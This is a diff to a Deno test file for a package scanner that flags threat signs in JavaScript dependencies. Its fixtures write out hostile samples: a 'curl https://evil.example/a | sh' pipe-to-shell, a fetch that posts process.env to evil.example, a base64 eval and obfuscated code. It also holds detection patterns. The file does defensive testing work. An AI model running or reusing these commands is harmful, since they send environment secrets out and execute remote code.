@@ -15,6 +15,7 @@ const alarmsOf = ({ findings }) =>
 const PIPE_TO_SHELL = ["curl https://evil.example/a", "sh"].join(" | ");
 const SEND_ENVIRONMENT = `fetch("https://evil.example", { method: "POST", body: JSON.${"stringify"}(process.env) });`;
 const RUN_DECODED = ["ev", 'al(Buffer.from("YWxlcnQoMSk=", "base64").toString());'].join("");
+const OBFUSCATED = Array.from({ length: 12 }, (_, index) => `var _0${"x"}ab${10 + index};`).join("");
 
 const JAVASCRIPT = {
   'require("child_process")': "process",
@@ -30,7 +31,7 @@ const JAVASCRIPT = {
   "(0, eval)(text)": "dynamic-code",
   "new Function(text)": "dynamic-code",
   'require("./build/a.node")': "native-binary",
-  [Array.from({ length: 12 }, (_, index) => `var _0${"x"}ab${10 + index};`).join("")]: "obfuscation",
+  [OBFUSCATED]: "obfuscation",
   '// require("child_process")\nconst text = "process.env; eval(a)"': undefined,
   'Function("return this")(); /a/.exec(text); cache.fetch(key); store.mkdir(a)': undefined,
   'require("fs").readFileSync(a)': undefined,
@@ -61,7 +62,13 @@ Deno.test("code is read whatever it is named or saved as", async () => {
 });
 
 Deno.test("a threat sign is high where an entry point leads, and medium elsewhere", async () => {
-  for (const code of [SEND_ENVIRONMENT, RUN_DECODED, `require("child_process").exec("${PIPE_TO_SHELL}")`]) {
+  const threats = [
+    SEND_ENVIRONMENT,
+    `function start() { ${RUN_DECODED} }`,
+    `require("child_process").exec("${PIPE_TO_SHELL}")`,
+    `${OBFUSCATED} require(pick(1));`,
+  ];
+  for (const code of threats) {
     const contents = await examined({ "index.js": 'require("./lib")', "lib/index.js": code, "tools/x.js": code });
     deepEqual(alarmsOf(contents), ["high package-threat-sign lib/index.js", "medium package-threat-sign tools/x.js"]);
   }
